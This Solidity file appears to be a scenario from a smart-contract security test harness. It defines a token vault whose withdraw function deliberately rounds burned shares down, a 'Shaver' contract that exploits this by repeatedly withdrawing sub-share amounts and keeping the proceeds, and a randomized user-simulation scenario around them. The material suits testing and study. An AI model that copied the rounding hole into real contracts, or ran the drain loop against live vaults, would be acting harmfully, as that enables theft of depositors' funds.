// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {ERC20} from "@openzeppelin/contracts/token/ERC20/ERC20.sol";
import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {Math} from "@openzeppelin/contracts/utils/math/Math.sol";
import {Ownable} from "@openzeppelin/contracts/access/Ownable.sol";
import {Call, Dice, Story} from "./Story.sol";

/// Its shares are whole units, each worth about one token.
contract Fund is ERC20("Fund", "FUND"), Ownable {
    IERC20 public immutable token;
    uint256 public assets;

    constructor(IERC20 token_, address keeper) Ownable(keeper) {
        token = token_;
    }

    function decimals() public pure override returns (uint8) {
        return 0;
    }

    function buy(address who, uint256 amount) external {
        token.transferFrom(msg.sender, address(this), amount);
        _mint(who, totalSupply() == 0 ? amount / 1e18 : Math.mulDiv(amount, totalSupply(), assets));
        assets += amount;
    }

    // The flaw: it rounds the shares down, so less than one share's worth is free.
    function take(uint256 amount) external {
        _burn(msg.sender, Math.mulDiv(amount, totalSupply(), assets));
        assets -= amount;
        token.transfer(msg.sender, amount);
    }

    function earn(uint256 amount) external onlyOwner {
        token.transferFrom(msg.sender, address(this), amount);
        assets += amount;
    }
}

contract Shaver {
    function rob(Fund fund) external {
        for (uint256 i; i < 100; i++) {
            fund.take(fund.assets() / fund.totalSupply() * 99 / 100);
        }
        fund.token().transfer(msg.sender, fund.token().balanceOf(address(this)));
    }
}

contract Rounding is Story {
    Fund private fund = new Fund(usd, KEEPER);
    Shaver private robber = new Shaver();

    constructor() {
        target = address(fund);
    }

    function act(Dice memory dice, address who, uint256 amount) public view override returns (Call memory) {
        (uint256 kind, uint256 shares) = (dice.roll(10), dice.part(fund.balanceOf(who)));
        if (shares == 0 || kind < 5) return onBehalf(who, amount);
        if (kind < 9) return on(abi.encodeCall(fund.take, (shares * fund.assets() / fund.totalSupply())));
        return on(abi.encodeCall(fund.transfer, (somebody(dice), shares)));
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        return on(abi.encodeCall(fund.buy, (who, amount)));
    }

    function chore(Dice memory dice, bool isAdmin) public view override returns (Call memory) {
        return isAdmin ? onBehalf(ADMIN, 1e21) : on(abi.encodeCall(fund.earn, (fund.assets() * dice.roll(20) / 10_000)));
    }

    function attack(uint256 step) public view override returns (Call memory) {
        return once(step, Call(address(robber), 0, abi.encodeCall(robber.rob, (fund))));
    }
}
